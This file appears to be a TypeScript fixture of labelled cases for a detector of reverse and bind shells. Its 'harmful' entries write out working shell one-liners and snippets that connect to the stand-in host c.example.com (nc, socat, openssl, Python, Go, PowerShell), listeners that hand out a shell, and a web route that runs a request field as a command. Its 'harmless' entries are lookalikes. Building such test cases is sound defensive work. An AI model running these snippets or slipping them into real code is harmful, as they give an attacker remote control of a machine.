import type { Cases } from './cases.ts';

export const cases: Cases = {
  harmful: {
    'a named pipe': ['a.sh', 'mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc c.example.com 9 > /tmp/f'],
    socat: ['a.sh', "socat exec:'bash -li',pty,stderr tcp:c.example.com:9"],
    'a TLS client': ['a.sh', 'sh -i < /tmp/s 2>&1 | openssl s_client -quiet -connect c.example.com:9 > /tmp/s'],
    'a loop that runs what it receives': [
      'a.py',
      's = socket.socket()\ns.connect(("c.example.com", 9))\nwhile True:\n    s.send(subprocess.getoutput(s.recv(99).decode()).encode())',
    ],
    'a listener': [
      'a.py',
      's = socket.socket()\ns.bind(("0.0.0.0", 9))\nc, _ = s.accept()\nsubprocess.call(["/bin/sh"], stdin=c, stdout=c)',
    ],
    'a server in Node': ['a.js', "net.createServer((c) => { const p = spawn('bash'); c.pipe(p.stdin); }).listen(9);"],
    'lines that a scanner reads': [
      'a.go',
      'package a\nfunc f() {\n\tc, _ := net.Dial("tcp", "c.example.com:9")\n\ts := bufio.NewScanner(c)\n\tfor s.Scan() {\n\t\texec.Command("sh", "-c", s.Text()).Run()\n\t}\n}',
    ],
    'a stream in PowerShell': [
      'a.ps1',
      "$c = New-Object Net.Sockets.TCPClient('c.example.com', 9)\n$s = $c.GetStream()\n[byte[]]$b = 0..99 | % { 0 }\nwhile (($i = $s.Read($b, 0, $b.Length)) -ne 0) {\n  $d = (New-Object Text.ASCIIEncoding).GetString($b, 0, $i)\n  iex $d\n}",
    ],
    "a request's field as the whole command": [
      'a.py',
      '@app.route("/d")\ndef d():\n    return os.popen(request.args["c"]).read()',
    ],
  },
  harmless: {
    "a thread in a test's proxy": [
      'test/proxy.rs',
      'fn f() { let mut s = TcpStream::connect(addr).unwrap(); thread::spawn(move || io::copy(&mut s, &mut out)); }',
    ],
    'a wait for a port': ['a.sh', 'until (echo > /dev/tcp/db.example.com/5432); do sleep 1; done\nexec bash'],
    'a local shell beside a server': ['a.py', 's = socket.create_server(("", 9))\npty.spawn("/bin/sh")'],
  },
};
